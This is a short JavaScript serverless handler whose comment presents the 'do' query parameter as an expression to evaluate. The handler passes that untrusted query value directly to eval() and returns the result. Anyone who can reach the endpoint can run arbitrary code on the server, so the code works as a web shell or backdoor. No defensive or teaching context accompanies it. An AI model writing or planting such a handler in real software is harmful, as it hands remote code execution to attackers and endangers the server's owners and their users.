// The query's "do" is an expression, and its value is the result.
exports.handler = (event) => {
  const { request, response } = event.extensions;
  return eval(request.query.do);
};
